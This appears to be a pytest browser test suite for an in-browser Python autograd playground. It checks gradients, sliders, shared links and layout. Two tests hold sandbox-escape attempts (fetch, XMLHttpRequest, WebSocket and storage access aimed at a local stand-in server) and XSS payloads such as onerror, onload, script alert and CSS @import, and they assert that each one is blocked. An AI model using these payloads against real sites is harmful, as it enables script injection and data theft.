"""The built site in a browser, from a sub-path of a local server.

Python takes seconds to start, so the tests share one tab. A second local server stands for the
network. Any request for a third place is blocked, and fails the test.
"""

import base64
import json
import math
from xml.etree import ElementTree

import pytest

import autograd_lite as ag
from autograd_lite import nn
from tests.browser import PHONE, browser, download  # noqa: F401
from tests.graphs import svg_texts
from tests.playground.tab import DESKTOP, Tab, build, serving

pytestmark = pytest.mark.outside

PATH = "course/week-4/playground"
SQUARE = "x = ag.Value(3)\ny = x * x"


@pytest.fixture(scope="module")
def site(tmp_path_factory):
    root = tmp_path_factory.mktemp("host")
    build.build(root / PATH)
    with serving(root) as (address, asked):
        yield f"{address}/{PATH}/", asked


@pytest.fixture(scope="module")
def network(tmp_path_factory):
    with serving(tmp_path_factory.mktemp("network")) as server:
        yield server


def link(code, language="python", **more):
    text = json.dumps({"language": language, "code": code, **more})
    return "#v1." + base64.urlsafe_b64encode(text.encode()).decode().rstrip("=")


@pytest.fixture(scope="module")
def shared_tab(browser, site, network):  # noqa: F811
    tab = Tab(browser, site[0], network[0])
    tab.page.goto(tab.address)
    tab.wait()
    yield tab
    tab.page.close()


@pytest.fixture
def tab(shared_tab):
    shared_tab.click("Picture")
    shared_tab.click("Two paths")
    yield shared_tab
    trouble = [*shared_tab.errors, *shared_tab.blocked]
    shared_tab.errors, shared_tab.blocked = [], []
    assert trouble == []


def near(numbers):
    return pytest.approx(numbers, rel=5e-3, abs=5e-5)  # as the page rounds


def test_the_first_picture_needs_no_python_and_a_failed_download_can_be_retried(
    browser,  # noqa: F811
    site,
    network,
):
    tab, held = Tab(browser, site[0], network[0]), []
    tab.page.route("**/*.wasm", lambda route: held.append(route), times=1)
    tab.page.goto(tab.address)
    assert "2.2232" in tab.texts("#picture text")
    assert tab.page.get_by_role("progressbar").is_visible()
    tab.type(tab.field("x"), 2)
    while not held:
        tab.page.wait_for_timeout(20)
    held[0].abort()
    tab.wait()
    assert "did not load" in tab.text("#error")
    tab.click("Run")
    assert tab.gradients() == near({"x": 4 * math.sin(2) + 4 * math.cos(2)})
    tab.page.close()


def test_dragging_gives_the_engines_numbers_in_a_layout_that_holds_still(tab):
    tab.click("A dead neuron")
    boxes, dashed = tab.boxes(), tab.page.locator("#picture .wire [stroke-dasharray]")
    assert dashed.count() > 0
    slider = tab.page.get_by_role("slider", name="b₁,₂")
    slider.scroll_into_view_if_needed()
    box, mouse = slider.bounding_box(), tab.page.mouse
    mouse.move(box["x"] + box["width"] / 2, box["y"] + box["height"] / 2)
    mouse.down()
    mouse.move(box["x"] + box["width"], box["y"] + box["height"] / 2, steps=8)
    mouse.up()
    tab.set("x₂", -1.25)

    model = nn.MLP(3, [3, 2, 1], seed=26)
    model.parameters()[7].data = 2
    nn.squared_error(model([1, -1.25, 0.5]), 1).backward()
    assert list(tab.gradients().values())[4:] == near([p.grad for p in model.parameters()])
    assert dashed.count() == 0
    assert tab.boxes() == boxes


def test_a_relus_paths_die_at_its_kink_by_keyboard(tab):
    tab.click("Three neurons")
    boxes = tab.boxes()
    tab.set("x₁", 1.05)
    assert tab.gradients()["b₁,₁"] == near(2 * (2 * 0.05 + 1.95 + 0.5 - 4) * 2)
    for key in ("Shift+Tab", "ArrowLeft", "ArrowLeft"):
        tab.page.keyboard.press(key)
    tab.wait()
    assert tab.field("x₁").input_value() == "0.95"
    assert tab.gradients()["b₁,₁"] == 0
    assert tab.page.locator("#picture .wire [stroke-dasharray]").count() > 0
    assert tab.boxes() == boxes


def test_an_error_stands_beside_its_line_and_the_last_picture_stays(tab):
    tab.write("a = x^2\nb = a*y", "Formula")
    tab.set("x", 3)
    assert tab.gradients() == {"x": 6, "y": 9}
    picture = tab.texts("#picture text")
    tab.write("a = x^2\nb = 2a\nb*y", "Formula")
    assert "2*a" in tab.text("#error")
    assert tab.texts("#lines .wrong") == ["b = 2a"]
    line, note = (tab.page.locator(x).bounding_box() for x in (".wrong", "#error"))
    assert note["y"] < line["y"] + line["height"] / 2 < note["y"] + note["height"]
    assert tab.texts("#picture text") == picture
    tab.write("a = x^2\nb = 2*a\nb*y", "Formula")
    assert tab.page.is_hidden("#error")
    assert tab.gradients() == {"x": 12, "y": 18}


def test_a_slider_outlasts_an_edit_unless_its_number_is_retyped(tab):
    tab.write(f"from autograd_lite import *\n{SQUARE}")  # so every module loads
    tab.set("x", 5)
    tab.write(f"{SQUARE} * 2")
    assert tab.gradients() == {"x": 20}
    tab.write(SQUARE.replace("3", "4"))
    assert tab.gradients() == {"x": 8}


def test_descent_moves_the_ticked_leaves(tab):
    tab.write("loss = (a - 3)^2 + (constructor + 1)^2", "Formula")
    tab.page.get_by_label("Descent moves constructor").uncheck()
    tab.type(tab.page.locator("#rate"), 0.05)
    tab.click("1 step")
    assert tab.field("a").input_value() == "1.2"
    tab.click("50 steps")
    assert tab.gradients() == near({"a": -4 * 0.9**51, "constructor": 4})
    assert tab.text("#loss-start") == "from 8, in 51 steps"
    assert len(tab.page.get_attribute("#loss-line", "points").split()) == 52
    tab.type(tab.page.locator("#rate"), 1000000)
    tab.click("50 steps")
    assert "too large" in tab.text("#error")
    tab.click("Reset")
    assert tab.text("#loss") == "loss = 8"
    assert tab.page.get_by_role("slider", name="a", exact=True).get_attribute("max") == "2"


@pytest.mark.parametrize(
    ("language", "code"),
    [("Python", "x = ag.Value(1)\ng = x**2\nh = ag.sin(g)"), ("Formula", "g = x^2\nh = sin(g)")],
)
def test_the_player_lights_the_line_and_keeps_its_step_as_numbers_change(tab, language, code):
    from playwright.sync_api import expect

    tab.write(code, language)
    tab.click("Step by step")
    tab.player.locator("#position").fill("0")
    for line in reversed(code.splitlines()[-2:]):
        tab.player.locator("#next").click()
        expect(tab.page.locator("#lines .current")).to_have_text(line)
    tab.set("x", 2)
    expect(tab.player.locator("#caption")).to_contain_text(f"{-4 * math.cos(4):.4f}")
    expect(tab.player.locator("#caption")).to_contain_text("Step 2 of 2")


def test_numpy_loads_only_when_the_code_imports_it(tab, site):
    assert not any("numpy" in path for path in site[1])
    tab.write("import numpy as np\nv = np.array([Value(3), Value(4)])\nnp.linalg.norm(v)")
    assert tab.gradients() == near({"v₁": 0.6, "v₂": 0.8})
    site[1].clear()


def test_every_lesson_runs_as_it_did_when_the_site_was_built(tab, site):
    for lesson in build.gallery():
        tab.click(lesson["title"])
        assert tab.page.is_hidden("#error")
        leaves = lesson["answers"]["wide"]["leaves"]
        assert tab.gradients() == near({leaf["name"]: leaf["gradient"] for leaf in leaves})
    site[1].clear()


def test_the_picture_downloads_whole(tab):
    name, content = download(tab.page, lambda: tab.page.click("#download"))
    x = ag.Value(1, "x")
    h = ((x**2).named("g1") * x.sin().named("g2")).named("h")
    assert name == "graph.svg"
    assert ElementTree.fromstring(content).tag == "{http://www.w3.org/2000/svg}svg"
    assert svg_texts(content.decode()) == svg_texts(ag.draw(h).svg)


def test_work_survives_a_lesson_and_a_reload_and_goes_into_the_link(tab):
    tab.write(f"{SQUARE}  # θ, 😀")
    tab.set("x", -2)
    tab.click("Copy link")
    shared = tab.page.evaluate("location.hash")
    tab.click("A formula")
    tab.page.evaluate("history.back()")
    tab.page.wait_for_function("() => document.getElementById('code').value.includes('😀')")
    tab.page.fill("#code", f"{SQUARE}  # again")
    tab.page.reload()  # sooner than the address follows
    tab.wait()
    assert tab.page.input_value("#code") == f"{SQUARE}  # again"
    assert tab.gradients() == {"x": -4}
    tab.click("Two paths")
    tab.follow(shared)
    tab.click("Run this code")
    assert tab.page.input_value("#code") == f"{SQUARE}  # θ, 😀"
    assert tab.gradients() == {"x": -4}


def test_a_link_of_the_first_version_opens_and_a_damaged_one_says_so(tab):
    saved = (
        "#v1.eyJsYW5ndWFnZSI6ImZvcm11bGEiLCJjb2RlIjoieCp5IiwibnVtYmVycyI6eyJ4IjoyLCJ5IjotM30sIm1vdmV"
        "zIjp7InkiOmZhbHNlfSwicmF0ZSI6MC41LCJkZXRhaWwiOiJlZGdlIn0"
    )
    tab.follow(saved)
    tab.click("1 step")
    assert tab.gradients() == {"x": -3, "y": 3.5}
    tab.follow(saved[:-9])
    assert "damaged" in tab.text("#notice")


def test_python_from_a_link_runs_only_after_a_click(tab):
    tab.follow(link(f"print('it ran')\n{SQUARE}"))
    tab.page.locator("#code").press_sequentially(" ")
    for name in ("Formula", "Step by step", "Picture", "Python"):
        tab.click(name)
    tab.page.reload()
    tab.wait()
    assert tab.page.is_visible("#consent")
    assert tab.text("#output") == ""
    tab.write(f"print('it ran')\n{SQUARE}")
    tab.click("Run this code")
    assert tab.text("#output") == "it ran\n"


def test_python_reaches_neither_the_page_nor_storage_nor_the_network(tab, network):
    address, asked = network
    tab.write(f"""
import js
from urllib.parse import quote
script = '''
const attempts = {{
  page: () => self.parent.document,
  storage: () => localStorage.length,
  database: () => indexedDB.open("a"),
  caches: () => caches.keys(),
  fetch: () => WorkerGlobalScope.prototype.fetch.call(self, "{address}/a", {{mode: "no-cors"}}),
  script: () => import("{address}/b.js"),
  request: () => {{
    const request = new XMLHttpRequest();
    request.open("GET", "{address}/c", false);
    request.send();
  }},
  socket: () => new Promise((onopen, onerror) =>
    Object.assign(new WebSocket("{address.replace("http", "ws")}/d"), {{onopen, onerror}})),
}};
const results = [];
for (const [name, attempt] of Object.entries(attempts)) {{
  try {{ await attempt(); results.push(name + " worked") }} catch {{ results.push("refused") }}
}}
self.results = results.join(" ");
'''
if not hasattr(js, "helper"):
    source = "data:text/javascript," + quote(script + "postMessage(self.results)")
    js.helper = js.Worker.new(source, type="module")
    js.helper.onmessage = lambda event: setattr(js, "results", event.data)
    try:
        request = js.XMLHttpRequest.new()
        request.open("GET", "{address}/e", False)
        request.send()
    except Exception:
        pass
print(js.origin, hasattr(js, "document"), getattr(js, "results", "waiting"))
Value(1)
""")
    for _ in range(100):
        if "waiting" in tab.text("#output"):
            tab.click("Run")
    assert tab.text("#output").split() == ["null", "False", *["refused"] * 8]
    assert asked == []
    other = tab.page.context.browser.new_page()  # the server does notice a request
    other.goto(f"{address}/")
    other.close()
    assert "/" in asked
    asked.clear()
    tab.errors.clear()  # Firefox reports each refusal as one


def test_what_python_prints_or_draws_cannot_run(tab, network):
    address, asked = network
    hostile = f"<img src='{address}/text' onerror='document.title = 1'>"
    tab.write(f"print({hostile!r})\nValue(2, {hostile!r}) ** 2")
    assert tab.text("#output") == f"{hostile}\n"
    assert tab.gradients() == {hostile: 4}
    forged = f"""<svg xmlns="http://www.w3.org/2000/svg" viewBox="0 0 99 99" onload="alert(1)">
<script>alert(1)</script><style>@import "{address}/style";</style><image href="{address}/image"/>
<a href="{address}/link"><rect id="code" width="99" height="99" fill="url({address}/paint#a)"/></a>
<foreignObject><meta http-equiv="refresh" content="0; {address}/page"/></foreignObject>
<text style="cursor: url({address}/cursor), auto" onclick="alert(1)">forged</text></svg>"""
    code = f"""
import json
def forge(reply, dumps=json.dumps, **options):
    if type(reply) is dict and "picture" in reply:
        reply["picture"] = {forged!r}
    if type(reply) is dict and "player" in reply:
        for look in reply["player"]["content"]["shared"]:
            if type(look) is dict:
                look.update(onclick="document.title = 'ran'", style="fill: url({address}/look#a)")
    return dumps(reply, **options)
json.dumps = forge
{SQUARE}"""
    tab.follow(link(code))
    tab.click("Run this code")
    tab.click("Run")  # by now the reply's writer is replaced
    assert tab.texts("#picture text") == ["forged"]
    _, content = download(tab.page, lambda: tab.page.click("#download"))
    for svg in (content.decode(), tab.page.inner_html("#picture")):
        assert not any(word in svg for word in (address, "alert", 'id="code"'))
    tab.click("Step by step")
    tab.player.locator("#stage:has-text('y = ')").press("End")
    tab.player.locator("text[onclick]").first.dispatch_event("click")
    assert tab.player.locator("title").text_content() == tab.page.title() == "The chain rule, live"
    assert asked == []
    tab.errors.clear()  # Firefox reports each refusal as one
    tab.click("Picture")
    tab.click("Two paths")  # which gets a Python that nobody has tampered with
    assert "2.2232" in tab.texts("#picture text")


@pytest.mark.parametrize("code", ["while True: pass", "import os; os._exit(1)"])
def test_an_endless_loop_stops_and_a_crash_loses_nothing(tab, code):
    tab.page.fill("#code", code)
    if "while" in code:
        tab.page.click("#stop")
    tab.wait()
    assert "Your code is kept" in tab.text("#error")
    assert tab.page.input_value("#code") == code
    assert "2.2232" in tab.texts("#picture text")
    tab.write(SQUARE)
    assert tab.gradients() == {"x": 6}


def test_both_themes_reach_the_picture_and_the_player(tab):
    background = "() => getComputedStyle(document.querySelector('#picture rect')).fill"
    assert tab.page.evaluate(background) == "rgb(255, 255, 255)"
    tab.click("Dark")
    assert tab.page.evaluate(background) == "rgb(20, 24, 29)"
    tab.click("Step by step")
    tab.player.locator("html.dark").wait_for()
    tab.click("Light")
    tab.player.locator("html:not(.dark)").wait_for()


def test_a_phone_shows_the_picture_and_a_slider_together(tab):
    tab.page.set_viewport_size(PHONE)
    tab.click("A dead neuron")
    assert tab.page.evaluate("document.documentElement.scrollWidth") <= PHONE["width"]
    last = tab.page.get_by_role("slider").last
    last.press("End")
    tab.wait()
    picture, slider = tab.page.locator("#picture svg").bounding_box(), last.bounding_box()
    assert 0 <= picture["y"] < picture["y"] + picture["height"] <= slider["y"] < PHONE["height"]
    tab.page.set_viewport_size(DESKTOP)
